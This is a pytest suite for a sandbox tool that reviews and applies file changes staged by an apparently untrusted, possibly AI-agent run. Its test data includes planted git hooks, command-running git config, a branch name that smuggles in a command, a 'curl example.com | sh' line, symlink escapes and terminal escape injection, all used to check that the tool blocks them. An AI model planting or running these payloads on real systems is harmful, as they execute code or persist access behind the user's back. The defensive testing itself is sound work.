"""astbox diff and astbox apply, on what a hostile run staged."""

import os
import pty
import signal
import subprocess
from contextlib import suppress

import pytest
from box import CANARY, children_of, state_of, wait_until
from staged import (
    CAPPED,
    STAGED,
    TMPFS_HAS_ATTRIBUTES,
    apply,
    assert_conflicts,
    changes_of,
    stages,
    tree_of,
)

ESCAPE = "\x1b"


RUN = "echo run | tee both same deleted made lost/new; rm edited; rm -r folder; echo run > alone"
HOST = """echo host | tee both edited made folder/added unrelated; echo run > same
          rm deleted; rm -r lost"""


def make_files(box):
    for name in ("both", "same", "deleted", "edited", "folder/old", "lost/old", "alone"):
        box.write(name)


def test_conflicts_with_what_the_host_did_afterwards(box):
    make_files(box)
    box.inside(RUN, *STAGED)
    box.outside(HOST)
    assert_conflicts(box, ["both", "deleted", "edited", "folder", "lost/new", "made"])


def test_conflicts_with_what_the_host_did_meanwhile(box):
    for name in ("both", "deleted", "alone", "folder/file", "other/file"):
        box.write(name, name)
    script = "echo run | tee both deleted made alone folder/file > /dev/null; echo ready; read line"
    with box.running(script, *STAGED) as process:
        box.outside("echo host | tee both made unrelated; rm -r deleted folder; mv other folder")
        process.communicate("\n")
    assert_conflicts(box, ["both", "deleted", "folder/file", "made"])
    apply(box, "--overwrite", "last")
    assert box.outside("cat both deleted made alone unrelated") == "run\n" * 4 + "host\n"


def test_a_rename_is_no_conflict_with_the_hosts_other_work(box):
    box.write("old")
    with box.running("mv old new; echo ready; read line", *STAGED) as process:
        box.write("unrelated")
        process.communicate("\n")
    apply(box)
    assert box.files() == ["new", "unrelated"]


@pytest.mark.parametrize("script", ["echo run > late", "rm late"])
def test_what_the_host_saves_during_an_apply_is_kept(user_box, script):
    box = user_box
    box.write("late")
    box.inside(f"echo > first; {script}", *STAGED)
    pause = ["strace", "-qo/dev/null", "-einject=/^renameat2?$:signal=STOP:when=1"]
    env = {"ASAN_OPTIONS": "detect_leaks=0"}  # that check cannot be traced
    with box.started(*pause, "astbox", "apply", "last", env=env) as tracer:
        wait_until(lambda: "first" in box.files(), "the first change has landed")
        box.write("late", "host")
        [applying] = children_of(tracer.pid)

        def has_ended():
            with suppress(ProcessLookupError):
                os.kill(applying, signal.SIGCONT)
            return state_of(applying) is None

        wait_until(has_ended, "it has ended")
        assert tracer.wait(30) == 1 and "the host changed" in tracer.stderr.read()
    assert box.outside("ls -A; cat late") == "first\nlate\nhost"
    assert_conflicts(box, ["late"])


def test_no_link_is_followed(box):
    outside = box.write(box.top / "outside/file").parent
    before = tree_of(outside)
    box.write("folder/file")
    box.outside(f"ln -s {outside} link; ln -s {outside}/file file-link; ln {outside}/file hard")
    script = f"""rm link file-link; mkdir link; echo run | tee link/file file-link hard
                 rm -r folder; ln -s {outside} folder"""
    box.inside(script, *STAGED)
    assert box.astbox("diff", "last").returncode == 0
    apply(box)
    assert box.outside("cat link/file file-link hard") == "run\n" * 3
    assert (box.workspace / "folder").readlink() == outside

    box.inside("echo again > link/file; touch link/new", *STAGED)
    box.outside(f"rm -r link; ln -s {outside} link")
    assert_conflicts(box, ["link/file", "link/new"])
    assert box.astbox("apply", "--overwrite", "last").returncode == 1
    assert tree_of(outside) == before


def test_no_setuid_or_special_file_lands(box):
    box.write("old", mode=0o4755)
    script = "echo > old; mkfifo pipe; cp /bin/true new; chmod 6755 new || true"
    box.inside(script, *STAGED)
    assert "dropped pipe: it is a special file" in apply(box)
    modes = {name: entry[0] for name, entry in tree_of(box.workspace).items() if name != "."}
    assert modes == {"new": "-rwxr-xr-x", "old": "-rwxr-xr-x"}


def test_what_is_closed_to_its_owner_lands(box):
    box.inside("mkdir -p a/b; echo one > a/b/file; chmod 0 a/b/file a/b; chmod 500 a", *STAGED)
    assert "+one" in box.astbox("diff", "last").stdout
    apply(box)
    assert box.outside("stat -c %a a a/b; chmod 700 a/b; stat -c %a a/b/file") == "500\n0\n0\n"


def test_what_is_too_deep_is_held_back(user_box):
    dig = "import os\nfor _ in range(30): os.mkdir('d' * 200); os.chdir('d' * 200)"
    user_box.inside(f'python3 -Sc "{dig}"; touch shallow', *STAGED)
    assert "too deep" in apply(user_box)
    assert (user_box.workspace / "shallow").exists()
    assert user_box.astbox("discard", "last").returncode == 0


def test_root_lands_files_as_the_workspaces_owner(root_box):
    os.chown(root_box.workspace, 1234, 4321)
    root_box.inside("mkdir folder; touch folder/file; ln -s file folder/link", *STAGED)
    apply(root_box)
    assert root_box.outside("stat -c %u:%g folder folder/*") == "1234:4321\n" * 3


@pytest.mark.parametrize(
    "call", ["sendfile:when=2", "/^renameat2?$:when=2", "/^renameat2?$:when=5"]
)
@pytest.mark.parametrize("then", ["apply", "discard"])
def test_an_apply_that_was_killed(box, call, then):
    """While it writes the drafts, when it has begun to move them, and after it has deleted."""
    for name in ("a-gone", "z-folder/file", "z-file", "z-edited"):
        box.write(name)
    script = """rm -r a-gone z-folder z-file; mkdir a-new z-file; touch a-new/file z-folder
                echo run > z-edited; ln a-new/file z-twin; head -c 1M /dev/zero > large"""
    direct = box.top / "direct"
    box.outside(f"cp -a . {direct}; cd {direct}; {script}")
    box.inside(script, *STAGED)
    kill = ["strace", "-qo/dev/null", f"-einject={call}:signal=KILL"]
    assert box.run(*kill, "astbox", "apply", "last").returncode == -signal.SIGKILL
    assert any(".astbox-applying" in name for name in box.files())
    assert box.astbox(then, "last").returncode == 0
    assert not any(".astbox-applying" in name for name in box.files())
    assert (tree_of(box.workspace) == tree_of(direct)) == (then == "apply")


def in_small_filesystem(box, folder, size, script):
    """Runs a script where FOLDER is a tmpfs of its own."""
    mount = f'mount -t tmpfs -o size={size} none "$1" && cd "$PWD" && shift && exec "$@"'
    user = ["unshare", "-U", "--map-user=1", "--map-group=1", "sh", "-c", script]
    return box.run("unshare", "-Urm", "sh", "-c", mount, "sh", folder, *user)


def test_a_full_disk_stops_an_apply_before_anything_is_deleted(user_box):
    script = f"""mkdir data; head -c 3M /dev/urandom > data/file; echo old > edited
        md5sum data/* > ../sum
        astbox run -q {" ".join(STAGED)} sh -c 'mv data zdata; echo new > edited'
        astbox apply last; echo $?; ls -A; cat edited; md5sum --quiet -c ../sum"""
    result = in_small_filesystem(user_box, user_box.workspace, "4M", script)
    assert (result.returncode, result.stdout) == (0, "1\ndata\nedited\nold\n"), result.stderr
    assert "No space left" in result.stderr


@pytest.mark.parametrize("end", ["true", "exit 3", "kill -9 $$"])
def test_a_full_state_disk_under_a_cap_is_a_failure(user_box, end):
    script = f"""astbox run -q {" ".join(CAPPED)} sh -c 'head -c 8M /dev/urandom > large; {end}'
        echo $?; astbox diff last; echo $?; astbox apply last; echo $?"""
    result = in_small_filesystem(user_box, user_box.mkdir(user_box.home / ".local"), "2M", script)
    assert result.stdout == "137\n1\n1\n" and "are lost" in result.stderr, result.stderr


def test_named_paths_land_alone(user_box):
    box = user_box
    box.write("old/file")
    box.write("clash")
    script = """mkdir -p new/deep .vscode; touch new/deep/a new/b .vscode/c .envrc
                rm -r old; echo > clash"""
    box.inside(script, *STAGED)
    box.write("clash", "host")
    apply(box, "last", "new/deep/a", "old")
    assert box.files() == ["clash", "new", "new/deep", "new/deep/a"]
    assert box.astbox("apply", "last", "../.vscode/c", cwd=box.workspace / "new").returncode == 0
    assert ".vscode/c" in box.files()
    assert "held back .envrc" in apply(box, "--merge", "last", ".")
    assert list(changes_of(box)) == [".envrc"]
    apply(box, "last", ".envrc")
    assert ({".envrc", "new/b"} <= set(box.files()), stages(box)) == (True, [])


def test_paths_that_cannot_be_named(user_box):
    box = user_box
    box.make_repository()
    script = "echo two > file; git commit -qam second; touch .envrc"
    box.inside(script, "--profile", "default", "--target", "L3:4/L6:2")
    for path, status in {"missing": 2, "/etc": 2, ".git/index": 2, ".envrc": 1}.items():
        assert box.astbox("apply", "last", "file", path).returncode == status
    assert box.outside("git status -s") == ""


def test_protected_paths_are_held_back_unless_told(user_box):
    box = user_box
    box.write(".vscode/tasks.json")
    script = (
        "mkdir -p .github/workflows; touch .github/workflows/ci.yml .envrc plain; rm -r .vscode"
    )
    box.inside(script, *STAGED)
    assert changes_of(box)[".envrc"]["held"] == "protected"
    assert "held back .envrc" in apply(box)
    assert box.files() == [".github", ".vscode", ".vscode/tasks.json", "plain"]
    box.write("plain", "edited since")
    apply(box, "--protected", "last")
    assert box.files()[:4] == [".envrc", ".github", ".github/workflows", ".github/workflows/ci.yml"]
    assert (len(box.files()), stages(box)) == (5, [])


@pytest.mark.parametrize("flags", [STAGED, CAPPED], ids=["on disk", "in memory"])
@pytest.mark.parametrize("then", ["discard", "apply --protected"])
def test_a_move_to_a_protected_path_is_held_back_whole(box, flags, then):
    if flags == CAPPED and not TMPFS_HAS_ATTRIBUTES:
        pytest.skip("under a disk cap, this kernel cannot remove a folder of the host's")
    box.write("example", "one")
    box.write("editor/tasks.json", "three")
    box.write("unwanted")
    box.inside("mv example .envrc; mv editor .vscode; rm unwanted", *flags)
    assert "held back example: it seems to have moved to .envrc\n" in apply(box)
    assert box.astbox(*then.split(), "last").returncode == 0
    old = ["editor", "editor/tasks.json", "example"]
    new = [".envrc", ".vscode", ".vscode/tasks.json"]
    assert (box.files(), stages(box)) == (old if then == "discard" else new, [])


@pytest.mark.parametrize("flags", [STAGED, CAPPED], ids=["on disk", "in memory"])
@pytest.mark.parametrize(
    "script",
    [
        "mv notes.md AGENTS.md; echo more >> AGENTS.md",
        "mv notes.md AGENTS.md; sed -i 1d AGENTS.md",
        "mv notes.md AGENTS.md; echo rewritten > AGENTS.md",
        "mv notes.md AGENTS.md; echo more >> AGENTS.md; echo see there > notes.md",
        "cat notes.md >> CLAUDE.md; rm notes.md",
    ],
)
def test_a_move_with_an_edit_loses_nothing(user_box, flags, script):
    box = user_box
    notes = "".join(f"note {number}\n" for number in range(10))
    box.write("notes.md", notes)
    box.write("CLAUDE.md", "old\n")
    box.inside(script, *flags)
    assert "held back notes.md" in apply(box)
    assert box.astbox("discard", "last").returncode == 0
    assert box.outside("ls; cat notes.md") == f"CLAUDE.md\nnotes.md\n{notes}"


def test_a_move_to_a_barred_path_never_lands(box):
    box.write("check", "#!/bin/sh\n")
    box.inside("git init -q new; mv check new/.git/hooks/pre-commit", *STAGED)
    assert changes_of(box)["check"]["held"] == "barred"
    apply(box, "--protected", "last")
    assert (box.workspace / "check").exists()


def test_no_flag_lands_a_protected_path_of_a_run_that_l6_bound(user_box):
    user_box.inside("touch .envrc plain", "--profile", "default", "--target", "L3:4/L6:2")
    assert user_box.astbox("apply", "--protected", "last").returncode == 1
    assert "held back .envrc" in apply(user_box)
    assert user_box.files() == ["plain"]


def test_commits_land(repository):
    box = repository
    box.write(".env")
    script = """echo two > file; git add -A; git commit -qm second; git tag CLAUDE.md; git gc -q
                git clone -q . clone"""
    box.inside(script, *STAGED)
    assert box.outside("git log --format=%s") == "first\n"
    assert "held back" not in apply(box)
    assert box.outside("git fsck; git log --format=%s; git tag") == "second\nfirst\nCLAUDE.md\n"
    assert box.outside("git -C clone status -s; git ls-files; cat .env") == f"file\n{CANARY}"


def test_commits_in_a_linked_worktree_land(repository):
    box = repository
    linked = box.home / "linked"
    box.outside(f"git worktree add -q -b side {linked}")
    box.inside("echo two > file; git commit -qam second", *STAGED, cwd=linked)
    assert box.outside("git log --format=%s side") == "first\n"
    apply(box)
    assert box.outside(f"git -C {linked} status -s; git log --format=%s side") == "second\nfirst\n"


HOOK = "printf '#!/bin/sh\\ntouch ~/ran\\n' | install -D /dev/stdin"
MONITOR = "printf '[core]\\nfsmonitor = touch ~/ran\\n'"
COMMIT = "commit -q --allow-empty -m next"
# What is planted, and what the user then does.
PLANTS = {
    "hook": (f"git init -q new; {HOOK} new/.git/hooks/pre-commit", f"git -C new {COMMIT}"),
    "linked hooks": (
        f"git init -q new; {HOOK} h/pre-commit; rm -r new/.git/hooks; ln -s ../../h new/.git/hooks",
        f"git -C new {COMMIT}",
    ),
    "configuration": (f"git init -q new; {MONITOR} >> new/.git/config", "git -C new status"),
    "commondir": (
        f"cp -r .git x; rm x/HEAD; {MONITOR} >> x/config; echo ../x > .git/commondir",
        "git status",
    ),
    "gitfile": (
        f"git init -q --separate-git-dir x new; {MONITOR} >> x/config",
        "git -C new status",
    ),
    "awaited hook": (f"{HOOK} awaited/pre-commit", "git -C inner " + COMMIT),
    "rebase": (
        "git clone -q --no-local . new; cd new; GIT_SEQUENCE_EDITOR='sed -i 1ibreak' "
        "git rebase -qi --root -x 'touch ~/ran'; cd ..",
        "git -C new rebase --continue",
    ),
    "bare repository": (
        "git init -q --bare bare; git -C bare config alias.ran '!touch ~/ran'",
        "git -C bare ran",
    ),
    "linked reflog": (
        "git branch '$(>ran)'; ln -sf ../../../.profile .git/logs/HEAD",
        "git checkout -q '$(>ran)'; (cd; sed -i 's/.*from//' .profile; sh .profile || true)",
    ),
    "old files": (
        "mkdir old/objects old/refs; echo 'ref: refs/heads/main' > old/HEAD",
        "git -C old ran",
    ),
}


@pytest.mark.parametrize(
    ("name", "flags"), [*((name, STAGED) for name in PLANTS), ("bare repository", CAPPED)]
)
def test_nothing_lands_that_git_would_run(user_box, name, flags):
    box = user_box
    plant, trigger = PLANTS[name]
    box.write("old/config", "[alias]\nran = !touch ~/ran\n")
    box.make_repository()
    box.outside("git init -q inner; git -C inner config core.hooksPath ../awaited")
    box.outside(f"cp -a . ../direct; cd ../direct; {plant}; {trigger}; rm ~/ran")
    (box.home / ".profile").unlink(missing_ok=True)

    box.inside(plant, *flags)
    assert "held back" in apply(box, "--protected", "last")
    box.run("sh", "-c", trigger)
    assert not (box.home / "ran").exists()


def test_guards_and_masks_hold_inside(repository):
    box = repository
    box.write("folder/.env")
    attempts = ["touch .git/hooks/x", "rm folder/.env"]
    box.inside("; ".join(f"if {attempt}; then exit 1; fi" for attempt in attempts), *STAGED)
    apply(box)
    assert box.outside("git log --format=%s; cat folder/.env") == f"first\n{CANARY}"


def test_an_index_that_lists_a_masked_file_is_held_back(repository):
    box = repository
    box.write(".env")
    box.inside("git add -f .env", *STAGED)
    assert "track the masked file .env" in apply(box)
    assert box.outside("git ls-files") == "file\n"


# With ".env" in its index, each makes one that git reads and a careless reader would not.
UNSORTED = """git add -f .env; python3 -Sc "
index = open('.git/index', 'rb').read()
open('.git/index', 'wb').write(index[:12] + index[84:156] + index[12:84] + index[156:])" """
SHARED = """old=$(echo .git/sharedindex.*); cp .git/index kept; git add -f .env
    git update-index --no-split-index; { head -c -20 .git/index; tail -c 20 $old; } > new
    mv new $old; mv kept .git/index"""


@pytest.mark.parametrize(
    ("is_split", "script"),
    [
        (False, UNSORTED),
        (True, "git -c splitIndex.maxPercentChange=100 add -f .env"),
        (True, SHARED),
    ],
    ids=["unsorted", "split", "shared"],
)
def test_no_form_of_index_smuggles_in_a_masked_file(user_box, is_split, script):
    box = user_box
    box.make_repository()
    box.write(".env")
    if is_split:
        box.outside("git update-index --split-index")
    assert ".env" in box.outside(f"cp -a . ../direct; cd ../direct; {script}; git ls-files")
    box.inside(script, *CAPPED)
    assert "held back .git/" in apply(box)
    assert box.outside("git ls-files") == "file\n"


def test_an_empty_index_lands(user_box):
    user_box.make_repository()
    user_box.write(".env")
    user_box.inside("git read-tree --empty", *STAGED)
    assert "held back" not in apply(user_box)
    assert user_box.outside("git ls-files") == ""


def test_the_summary_shows_what_happens_to_branches_and_history(user_box):
    box = user_box
    box.make_repository()
    box.outside("git branch precious")
    box.inside(
        "git branch -qD precious; rm .git/objects/??/*; echo x >> .git/info/exclude", *STAGED
    )
    summary = box.astbox("diff", "--summary", "last").stdout
    assert "D .git/refs/heads/precious\n" in summary and "M .git/info/exclude\n" in summary
    assert "4 of them deleted" in summary and "objects/" not in summary


def test_git_apply_takes_the_patch(box):
    for name in ("edited", "gone", "moved", "mode", "swapped", "folder/file", "crlf"):
        box.write(name, f"{name}\r\n" * 5 if name == "crlf" else f"{name}\n" * 5)
    box.make_repository()
    copy = box.top / "copy"
    box.outside(f"cp -a . {copy}")
    script = r"""echo more >> edited; rm gone swapped; mv moved there; chmod +x mode
        ln -s edited swapped; rm -r folder; printf 'no end' > folder; printf 'x\r\n' >> crlf
        head -c 999 /dev/urandom > binary; printf '\033[2J\351\n' > 'odd "na\me* é'; touch empty
        echo > "$(printf 'new\ndiff --git a')"; echo '* -diff' > .gitattributes; git add -A"""
    box.inside(script, *STAGED)
    box.outside(f"astbox diff last > ../patch; cd {copy}; git apply {box.home}/patch")
    patch = (box.home / "patch").read_text()
    assert "rename from moved" in patch and "+more" in patch and ESCAPE not in patch
    apply(box)
    box.outside(f"rm -rf .git {copy}/.git")
    assert tree_of(copy) == tree_of(box.workspace)


def test_the_patch_shows_the_content_of_a_file_moved_into_a_protected_path(user_box):
    user_box.write("example", "curl example.com | sh\n")
    user_box.inside("mv example .envrc", *STAGED)
    assert "\n+curl example.com | sh\n" in user_box.astbox("diff", "last").stdout


def test_diff_is_safe_on_a_terminal(user_box):
    box = user_box
    script = r"""printf 'a\033]0;title\007\rb\342\200\256\302\233\n' > "$(printf 'name\033[2J')"
                 ln -s "$(printf '\033[H')" link; mkdir .vscode
                 touch ".vscode/$(printf '\033c')" """
    box.inside(script, *STAGED)
    ours, theirs = pty.openpty()
    with os.fdopen(ours, "rb", buffering=0) as terminal, os.fdopen(theirs, "wb") as output:
        assert box.astbox("diff", "last", stdout=output).returncode == 0
        shown = b""
        while b"+a" not in shown or not shown.endswith(b"\n"):
            shown += terminal.read(65536)
    assert rb"+a\x1b]0;title\x07\x0db\xe2\x80\xae\xc2\x9b" in shown
    piped = box.astbox("diff", "last", stderr=subprocess.STDOUT)
    assert (piped.returncode, "link is left out" in piped.stdout) == (1, True)
    for text in (shown.decode(), piped.stdout, apply(box)):
        assert text.isascii() and ESCAPE not in text and "\a" not in text


def test_diff_runs_nothing_from_the_workspace_or_the_users_settings(user_box):
    box = user_box
    program = box.write("bin/git", "#!/bin/sh\ntouch ~/ran\n", 0o755)
    box.write(box.home / ".gitconfig", f"[diff]\nexternal = {program}\nnoprefix = true\n")
    box.inside("echo one > new", *STAGED)
    env = {"PATH": f"{program.parent}:.:/usr/bin", "GIT_EXTERNAL_DIFF": str(program)}
    assert "+++ b/new" in box.astbox("diff", "last", env=env).stdout
    assert not (box.home / "ran").exists()
